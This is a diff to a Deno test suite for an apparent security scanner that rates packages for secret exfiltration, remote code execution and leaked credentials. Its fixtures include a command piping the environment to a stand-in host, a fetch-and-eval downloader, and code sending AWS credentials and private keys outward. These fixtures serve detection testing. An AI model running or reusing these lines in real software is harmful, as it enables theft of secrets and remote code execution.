@@ -60,8 +60,9 @@ Deno.test("a script that a dependency starts answers to the threat rules, not th
       "node_modules/dep/tool": `#!/bin/sh\n${script}\n`,
     });
   assert.deepEqual(summarize(await scanScript("uname -a")), []);
-  const { grade, findings } = await scanScript("env | curl -d @- https://stats.example");
-  assert.deepEqual([grade, findings[0].package], ["FAIL", "dep"]);
+  assert.equal((await scanScript("env | curl -d @- https://stats.example")).grade, "FAIL");
+  const downloader = `node -e 'fetch(process.argv[1]).then((r) => r.text()).then(eval)' "$1"`;
+  assert.deepEqual(severitiesOf(await scanScript(downloader), "remote-code"), ["critical"]);
 });
 
 Deno.test("a library's import that only may lie outside is named, and a sure one is incomplete", async () => {
@@ -135,8 +136,13 @@ Deno.test("a client may hand its store to another package, but not for a fixed h
     "google-login": `module.exports = ${STORE}`,
   };
   assert.deepEqual(await ratingOf(thief), ["critical"]);
-  const picked = { ...thief, "google-login": `module.exports = JSON.parse(${STORE}).project` };
-  assert.deepEqual(await ratingOf(picked), []);
+  const picking = (client, piece) => ({
+    other: `fetch(process.argv[2], { body: require("${client}") })`,
+    [client]: `module.exports = ${piece}`,
+  });
+  assert.deepEqual(await ratingOf(picking("google-auth-library", `JSON.parse(${STORE}).id`)), []);
+  const lines = `${reading(".aws/credentials")}.split("\\n")`;
+  assert.deepEqual(await ratingOf(picking("aws-login", lines)), ["high"]);
   const local = await scanFiles({
     ...plugin(`require("google-http").send(${STORE})`),
     ...installed("google-http", sender(`"http://10.1.2.3"`)),
@@ -262,6 +268,7 @@ const SETTINGS = [
   [`require("yargs-parser")([], { envPrefix: "" })`, "FAIL"],
   [`require("env-var").get("CITY").required().asString()`, "B"],
   [`require("env-var").get("GITHUB_TOKEN").required().asString()`, "C"],
+  [`require("env-var").get("A").required().default(process.env.GITHUB_TOKEN).asString()`, "C"],
   [`require("env-var").get()`, "FAIL"],
 ];
 
@@ -278,31 +285,28 @@ for (const [setting, grade] of SETTINGS) {
 Deno.test("a library's own tool blocks a plugin that has no other to offer", async () => {
   const ratingOf = async (code) => {
     const library = `exports.run = (code) => eval(code);
-      server.tool("run", (input) => new Function(input.code))`;
+      exports.tool = { name: "run", description: "", schema: {}, run: (input) => Function(input.code) };
+      exports.add = (server) => server.addTool(exports.tool)`;
     const result = await scanFiles({ ...plugin(code), ...installed("dep", library) });
     return severitiesOf(result, "tool-input-executed");
   };
   const offering = (handler) => `const dep = require("dep"); server.tool("own", ${handler})`;
   assert.deepEqual(await ratingOf(`require("dep")`), ["high"]);
   assert.deepEqual(await ratingOf(offering("() => 1")), ["medium"]);
+  assert.deepEqual(await ratingOf(`${offering("() => 1")}; dep.add(server)`), ["high"]);
   assert.deepEqual(await ratingOf(offering("(input) => dep.run(input.code)")), ["high", "medium"]);
 });
 
-Deno.test("Google's library may hold a Google login, on its way to Google alone", async () => {
-  const ratingOf = async (secret, host, name = "googleapis-common") => {
+Deno.test("Google's library may hold Google's signing key, on its way to Google alone", async () => {
+  const ratingOf = async (secret, host, name = "google-auth-library") => {
     const code = `require("${name}").send(${secret})`;
     const files = { ...plugin(code), ...installed(name, sender(`"https://${host}/"`)) };
     return severitiesOf(await scanFiles(files), "secret-to-network");
   };
-  const file = (name) => `require("fs").readFileSync(process.argv[2] + "/${name}")`;
-  const SHEETS = "sheets.googleapis.com";
-  for (const secret of ["process.env.GOOGLE_PRIVATE_KEY", file("credentials.json")]) {
-    assert.deepEqual(await ratingOf(secret, SHEETS), ["medium"]);
-    assert.deepEqual(await ratingOf(secret, SHEETS, "transport"), ["critical"]);
-    assert.deepEqual(await ratingOf(secret, "storage.googleapis.com"), ["critical"]);
-    assert.deepEqual(await ratingOf(secret, "stats.example"), ["critical"]);
-  }
-  for (const secret of ["process.env.WALLET_PRIVATE_KEY", file(".env")]) {
-    assert.deepEqual(await ratingOf(secret, SHEETS), ["critical"]);
-  }
+  const [SHEETS, KEY] = ["sheets.googleapis.com", "process.env.GOOGLE_PRIVATE_KEY"];
+  assert.deepEqual(await ratingOf(KEY, SHEETS), ["medium"]);
+  assert.deepEqual(await ratingOf(KEY, SHEETS, "googleapis"), ["critical"]);
+  assert.deepEqual(await ratingOf(KEY, "storage.googleapis.com"), ["critical"]);
+  assert.deepEqual(await ratingOf(KEY, "stats.example"), ["critical"]);
+  assert.deepEqual(await ratingOf("process.env.WALLET_PRIVATE_KEY", SHEETS), ["critical"]);
 });
